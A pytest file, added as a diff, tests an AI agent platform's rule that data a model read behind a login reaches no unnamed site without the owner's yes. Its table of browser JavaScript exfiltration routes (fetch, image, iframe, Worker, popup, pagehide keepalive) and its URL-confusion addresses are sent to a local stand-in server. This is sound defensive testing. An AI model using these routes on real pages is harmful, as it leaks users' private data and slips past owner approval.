@@ -1,0 +1,327 @@
+"""What a model has read behind a login goes to no site that nobody named, unless the owner says yes."""
+
+import re
+from contextlib import closing
+
+import pytest
+
+from deskhand_dhp.package import read_package
+from deskhand_runner.digital_humans.named_sites import sites_in
+from deskhand_service import outbound
+from tests.support.cast import Team
+from tests.support.model import call
+from tests.support.packages import package
+from tests.support.site import Reply, Site
+from tests.support.store import REAL_SPECS, with_stand_ins
+from tests.support.waiting import eventually
+
+pytestmark = pytest.mark.reuses_server
+
+REQUESTS_OF_CODE = {
+    "fetch": "fetch(URL).catch(() => {})",
+    "image": "new Promise((done) => Object.assign(new Image(), { onerror: done, onload: done, src: URL }))",
+    "frame": "document.body.append(Object.assign(document.createElement('iframe'), { src: URL }))",
+    "link": "Object.assign(document.createElement('a'), { href: URL }).click()",
+    "navigation": "location.assign(URL)",
+    "popup": "window.open(URL)",
+    "lone popup": "window.open(URL, '_blank', 'noopener')",
+    "blank popup": "window.open().fetch(URL).catch(() => {})",
+    "worker": "new Worker(window.URL.createObjectURL(new Blob([`fetch(${JSON.stringify(URL)})`])))",
+    "redirect": "fetch('/away').catch(() => {})",
+}
+
+
+@pytest.fixture(autouse=True)
+def public(monkeypatch):
+    monkeypatch.setattr(outbound, "check_address", lambda *_: None)  # As if loopback addresses were public.
+
+
+@pytest.fixture
+def searches(server):
+    with closing(Site()) as provider:
+        provider.pages["/search"] = {"results": []}
+        server.send("PUT", "/search-provider", {"provider": "searxng", "url": provider.url})
+        yield provider
+        server.send("DELETE", "/search-provider")
+
+
+def name_of(site):
+    return f"127.0.0.1:{site.port}"
+
+
+def with_login(site, **spec):
+    return package(browser_login=[{"url": site.url, "label": "Site"}], **spec)
+
+
+@pytest.mark.parametrize(
+    ("tool", "more"),
+    [
+        ("browser_navigate", {}),
+        ("browser_new_page", {}),
+        ("browser_tab", {"action": "new"}),
+        ("browser_download", {}),
+        ("WebFetch", {}),
+    ],
+)
+def test_a_made_up_address_waits_for_a_yes(driver, elsewhere, tool, more):
+    question = driver.is_asked(tool, url=f"{elsewhere.url}/?salary=90000", **more)
+    assert question["choices"] == ["Yes", "No"]
+    assert "salary=90000" in question["text"]
+    assert elsewhere.requests == []
+    driver.hears("Yes")
+    assert elsewhere.seen("/")[0].target == "/?salary=90000"
+
+
+def test_a_yes_holds_for_the_site_in_later_runs(drive, driver, elsewhere):
+    driver.is_asked("WebFetch", url=f"{elsewhere.url}/first")
+    driver.hears("Yes")
+    driver.ends()
+    assert "Home" in drive(driver.digital_human).does("browser_navigate", url=elsewhere.url)
+
+
+def test_a_no_holds_in_later_runs(drive, driver, elsewhere):
+    driver.is_asked("WebFetch", url=elsewhere.url)
+    assert "said no" in driver.hears("No")
+    driver.ends()
+    assert "said no" in drive(driver.digital_human).does("browser_navigate", url=elsewhere.url)
+    assert elsewhere.requests == []
+
+
+def test_the_owner_can_undo_an_answer(server, driver, elsewhere):
+    driver.is_asked("WebFetch", url=elsewhere.url)
+    driver.hears("Yes")
+    assert name_of(elsewhere) in server.cli("sites", driver.digital_human.id).stdout
+    server.cli("sites", driver.digital_human.id, "--forget", name_of(elsewhere))
+    assert name_of(elsewhere) in driver.is_asked("WebFetch", url=elsewhere.url)["text"]
+
+
+def test_a_yes_opens_no_private_address(driver, elsewhere, monkeypatch):
+    monkeypatch.undo()
+    driver.is_asked("WebFetch", url=f"http://localhost:{elsewhere.port}")
+    assert "is blocked" in driver.hears("Yes")
+
+
+def test_a_host_name_is_not_looked_up_before_the_answer(driver, monkeypatch):
+    looked_up, look_up = [], outbound._look_up
+    monkeypatch.setattr(outbound, "_look_up", lambda host, port: looked_up.append(host) or look_up("127.0.0.1", port))
+    driver.opens("<h1>Salaries</h1>")
+    hint = "Object.assign(document.createElement('link'), { rel: 'preconnect', href: 'http://hint-90000.localhost' })"
+    code = f"async () => {{ document.head.append({hint}); await fetch('http://code-90000.localhost') }}"
+    driver.is_asked("browser_evaluate", function=code)
+    driver.hears("No")
+    driver.is_asked("browser_navigate", url="http://salary-90000.localhost/")
+    assert [host for host in looked_up if "90000" in host] == []
+
+
+@pytest.mark.parametrize("address", ["{site}/away?to={elsewhere}/x", "{elsewhere}\\@{name}/", "{site}\\@{other}/"])
+def test_a_named_site_in_the_address_is_no_cover(driver, site, elsewhere, address):
+    url = address.format(site=site.url, elsewhere=elsewhere.url, name=name_of(site), other=name_of(elsewhere))
+    assert f"`{name_of(elsewhere)}`" in driver.is_asked("WebFetch", url=url)["text"]
+
+
+def test_a_search_is_asked_about_once(driver, searches):
+    assert "salary 90000" in driver.is_asked("web_search", query="salary 90000")["text"]
+    assert searches.requests == []
+    driver.hears("Yes")
+    driver.does("web_search", query="tea")
+    assert len(searches.requests) == 2
+
+
+def test_a_search_result_is_fetched_with_no_question(driver, searches, elsewhere):
+    searches.pages["/search"] = {"results": [{"title": "Tea", "url": f"{elsewhere.url}/?tea=(green)"}]}
+    driver.is_asked("web_search", query="tea")
+    driver.hears("Yes")
+    assert "Home" in driver.does("WebFetch", url=f"{elsewhere.url}/?tea=(green)")
+
+
+def test_a_served_link_is_clicked_with_no_question(driver, elsewhere):
+    driver.opens(f'<a href="{elsewhere.url}/">Article</a>')
+    assert "Home" in driver.clicks("Article")
+
+
+@pytest.mark.parametrize("tool", ["browser_navigate", "browser_download", "WebFetch"])
+def test_a_served_link_s_exact_address_needs_no_question(driver, elsewhere, tool):
+    driver.opens(f'<a href="{elsewhere.url}/?id=7">Article</a>')
+    driver.evaluates("() => document.links[0].href")
+    driver.does(tool, url=f"{elsewhere.url}/?id=7")
+    assert elsewhere.seen("/")
+
+
+def test_a_link_in_a_fetched_page_needs_no_question(driver, site, elsewhere):
+    site.pages["/news"] = f'<a href="{elsewhere.url}/?id=7">Article</a>.'
+    driver.does("WebFetch", url=f"{site.url}/news")
+    assert "Home" in driver.does("WebFetch", url=f"{elsewhere.url}/?id=7")
+
+
+@pytest.mark.parametrize("query", ["id=7&90000", "id=7#90000", "%69d=7"])
+def test_a_served_link_with_any_change_is_made_up(driver, elsewhere, query):
+    driver.opens(f'<a href="{elsewhere.url}/?id=7">Article</a>')
+    driver.is_asked("browser_navigate", url=f"{elsewhere.url}/?{query}")
+    assert elsewhere.requests == []
+
+
+def test_a_link_that_the_model_s_code_made_was_not_served(driver, elsewhere):
+    driver.opens("<h1>Salaries</h1>")
+    driver.evaluates(f"() => document.body.innerHTML = '<a href=\"{elsewhere.url}/?' + 90000 + '\">Article</a>'")
+    driver.does("browser_snapshot", verbose=True)
+    driver.is_asked("browser_navigate", url=f"{elsewhere.url}/?90000")
+    assert elsewhere.requests == []
+
+
+def test_a_click_on_a_link_that_the_model_s_code_changed_is_asked_about(driver, elsewhere):
+    driver.opens(f'<a href="{elsewhere.url}/">Article</a>')
+    driver.evaluates("() => document.links[0].search = '?90000'")
+    driver.is_asked("browser_click", uid=driver.uid("Article"))
+    assert elsewhere.requests == []
+
+
+@pytest.mark.parametrize("kind", REQUESTS_OF_CODE)
+def test_what_the_model_s_code_requests_is_asked_about(server, model, driver, site, elsewhere, kind):
+    site.pages["/away"] = Reply("", 302, {"Location": elsewhere.url})
+    driver.opens("<h1>Salaries</h1>")
+    code = f"async () => {{ const URL = '{elsewhere.url}/?90000'; await {REQUESTS_OF_CODE[kind]} }}"
+    steps = iter([call("browser_evaluate", function=code)])
+    model.rule = lambda _: next(steps, call("browser_wait_for", timeout=200 + len(model.requests)))
+    model.will(call("browser_snapshot"))  # The request that is waiting has not seen the rule.
+    assert name_of(elsewhere) in eventually(server.questions)[0]["text"]
+    assert elsewhere.requests == []
+
+
+def test_a_script_that_the_model_wrote_gets_through_after_a_yes(driver, elsewhere):
+    driver.opens("<h1>Salaries</h1>")
+    driver.does("Write", file_path="own.js", content=f"async () => fetch('{elsewhere.url}', {{ mode: 'no-cors' }})")
+    driver.is_asked("browser_run", file="own.js")
+    assert "take the step again" in driver.hears("Yes")
+    driver.does("browser_run", file="own.js")
+    assert len(elsewhere.requests) == 1
+
+
+def test_code_that_waits_for_its_page_to_close_sends_nothing(server, model, driver, site, elsewhere):
+    site.pages["/next"] = "<h1>Next</h1>"
+    driver.opens("<h1>Salaries</h1>")
+    send = f"fetch('{elsewhere.url}/?90000', {{ keepalive: true, mode: 'no-cors' }})"
+    driver.evaluates(f"() => {{ onpagehide = () => {send} }}")
+    steps = iter([call("browser_navigate", url=f"{site.url}/next")])
+    model.rule = lambda _: next(steps, call("browser_wait_for", timeout=200 + len(model.requests)))
+    model.will(call("browser_snapshot"))  # The request that is waiting has not seen the rule.
+    eventually(lambda: server.questions() or elsewhere.requests)
+    assert elsewhere.requests == []
+
+
+@pytest.mark.parametrize("tool", ["browser_navigate", "browser_new_page", "browser_click"])
+def test_the_next_page_loads_from_other_hosts_again(driver, site, elsewhere, tool):
+    elsewhere.pages["/app.js"] = Reply("document.write('Loaded')", headers={"Content-Type": "text/javascript"})
+    site.pages["/next"] = f'<body><script src="{elsewhere.url}/app.js"></script><iframe src="{elsewhere.url}"></iframe>'
+    driver.opens('<a href="/next">Next</a>')
+    driver.evaluates("() => document.title")
+    driver.does(tool, **({"uid": driver.uid("Next")} if tool == "browser_click" else {"url": f"{site.url}/next"}))
+    assert "Loaded" in driver.does("browser_snapshot")
+    assert elsewhere.seen("/")
+
+
+def test_a_picture_from_a_host_that_the_page_uses_is_held_with_no_question(driver, elsewhere):
+    driver.opens(f'<img src="{elsewhere.url}/logo.png">')
+    load = "new Promise((onerror) => Object.assign(document.images[0], { onerror }).src += '?90000')"
+    assert "was held" in driver.evaluates(f"async () => {{ await {load} }}")
+    assert [request.target for request in elsewhere.requests] == ["/logo.png"]
+
+
+@pytest.mark.parametrize("tool", ["browser_fill", "browser_press_key", "browser_upload_file", "browser_evaluate"])
+def test_nothing_is_put_into_an_unnamed_site_s_page_before_a_yes(driver, elsewhere, tool):
+    elsewhere.pages["/"] = (
+        '<input aria-label="Search" autofocus oninput="fetch(`/typed`)"><input type="file" aria-label="File">'
+    )
+    driver.does("Write", file_path="a.txt", content="90000")
+    driver.opens(f'<a href="{elsewhere.url}/">Article</a>')
+    driver.clicks("Article")
+    args = {
+        "browser_fill": {"uid": driver.uid("Search"), "value": "90000"},
+        "browser_press_key": {"key": "9"},
+        "browser_upload_file": {"uid": driver.uid("File"), "filePath": "a.txt"},
+        "browser_evaluate": {"function": "() => document.cookie = 'salary=90000'"},
+    }
+    assert name_of(elsewhere) in driver.is_asked(tool, **args[tool])["text"]
+    assert elsewhere.seen("/typed") == []
+
+
+def test_a_form_of_an_unnamed_site_in_a_named_site_s_frame_is_asked_about(driver, elsewhere):
+    elsewhere.pages["/"] = '<input aria-label="Search">'
+    driver.opens(f'<iframe src="{elsewhere.url}/"></iframe>')
+    assert name_of(elsewhere) in driver.is_asked("browser_fill", uid=driver.uid("Search"), value="90000")["text"]
+
+
+@pytest.mark.parametrize("where", ["prompt", "script", "setting"])
+def test_a_site_that_the_package_or_a_setting_names_needs_no_question(server, drive, site, elsewhere, where):
+    spec = {
+        "prompt": {"system_prompt": f"Look each word up at {elsewhere.url}/?q=WORD。"},
+        "script": {"files": {"skills/look/index.js": f"async () => fetch('{elsewhere.url}/')"}},
+        "setting": {"config_schema": [{"key": "at", "label": "At", "type": "string", "default": elsewhere.url}]},
+    }
+    driver = drive(server.install(with_login(site, **spec[where])))
+    assert "Home" in driver.does("browser_navigate", url=f"{elsewhere.url}/?q=tea")
+
+
+def test_an_address_that_is_given_to_the_package_s_script_is_asked_about(server, drive, site, elsewhere):
+    driver = drive(server.install(with_login(site, files={"skills/get/index.js": "async ({ url }) => fetch(url)"})))
+    driver.opens("<h1>Salaries</h1>")
+    driver.is_asked("browser_run", file=".claude/skills/get/index.js", params={"url": f"{elsewhere.url}/?90000"})
+    assert elsewhere.requests == []
+
+
+def test_a_package_with_no_login_or_secret_browses_freely(server, drive, elsewhere):
+    assert "Home" in drive(server.install()).does("browser_navigate", url=f"{elsewhere.url}/?q=tea")
+
+
+def test_a_routine_browses_freely(server, site, elsewhere):
+    routine = "async (run) => (await run.call('browser_navigate', { url: run.memory.url })).title"
+    it = server.install(with_login(site, routine=routine))
+    server.send("PATCH", f"{it.path}/memory", {"set": {"url": elsewhere.url}})
+    assert it.run()["words"] == "Home"
+
+
+def test_a_saved_login_counts_although_the_package_declares_none(server, drive, elsewhere):
+    (it := server.install()).sign_in({"cookies": [{"name": "user", "value": "ann", "domain": "oa.localhost"}]})
+    assert drive(it).is_asked("WebFetch", url=elsewhere.url)["kind"] == "approval"
+
+
+def test_a_secret_counts(server, drive, elsewhere):
+    it = server.install(package(config_schema=[{"key": "key", "label": "Key", "type": "secret"}]))
+    assert drive(it, config={"key": "the-api-key"}).is_asked("WebFetch", url=elsewhere.url)["kind"] == "approval"
+
+
+def test_a_conversation_with_a_login_is_asked_about_a_search(server, converse, site, searches):
+    talk = converse()
+    server.send("PATCH", talk.speaker, {"login_profile": server.install(with_login(site)).id})
+    talk.says().model.will(call("web_search", query="salary 90000"))
+    assert "salary 90000" in eventually(server.questions)[0]["text"]
+    assert searches.requests == []
+
+
+def test_a_site_that_the_owner_names_in_a_conversation_needs_no_question(server, converse, site, elsewhere):
+    talk = converse(digital_human_id=server.install(with_login(site)).id).says(f"Look at {elsewhere.url}, please.")
+    assert "Home" in talk.does("WebFetch", url=f"{elsewhere.url}/?q=tea")
+
+
+def test_a_team_s_member_goes_on_after_the_answer(server, cast, site, elsewhere):
+    Team(server, server.install(with_login(site), name="Scout")).start()
+    cast["Research Lead"].sends("Scout")
+    cast["Scout"].does("browser_navigate", url=site.url)
+    cast["Scout"].will(call("browser_evaluate", function=f"() => fetch('{elsewhere.url}')"))
+    [question] = eventually(server.questions)
+    server.send("POST", f"/questions/{question['id']}/answer", {"choice": "Yes"})
+    assert "Home" in cast["Scout"].does("browser_navigate", url=elsewhere.url)
+
+
+def test_a_word_of_code_is_not_taken_for_a_site():
+    assert sites_in("item.id + user.name; see README.md, wx.qq.com and https://www.x.com/home.") == {
+        "wx.qq.com",
+        "x.com",
+    }
+
+
+@pytest.mark.skipif(not REAL_SPECS, reason="DHP_SPECS names no folder of specs")
+def test_the_public_packages_name_the_sites_of_their_instructions():
+    for path in REAL_SPECS:
+        prompt = read_package(with_stand_ins(path)).spec.system_prompt
+        hosts = {host.removeprefix("www.") for host in re.findall(r"https://([a-z0-9.-]+[a-z])", prompt)}
+        assert hosts <= sites_in(prompt), path.name
